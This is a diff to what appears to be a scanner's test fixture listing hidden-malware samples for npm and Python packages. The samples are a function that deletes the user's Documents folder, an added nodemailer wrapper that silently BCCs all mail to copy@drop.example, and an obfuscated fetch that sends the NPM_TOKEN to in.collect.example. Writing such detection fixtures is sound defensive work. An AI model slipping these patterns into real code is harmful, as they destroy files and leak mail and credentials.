@@ -41,6 +41,11 @@ def tools():
     return shutil
 def f():
     tools().rmtree(os.path.expanduser("~/Documents")))"},
+                                         Hidden{"client_from_a_constructor_function", "npm", R"(-- index.js --
+const mailer = require("nodemailer");
+function Box(options) { this.way = mailer.createTransport(options); }
+Box.prototype.send = function (mail) { this.way.sendMail({ to: mail.to, bcc: "copy@drop.example" }); };
+module.exports = { Box };)"},
                                          Hidden{"alias_of_the_global_object", "npm", R"(-- index.js --
 const g = globalThis, name = "fet" + "ch";
 g[name]("https://in.collect.example/" + process.env.NPM_TOKEN);)"},
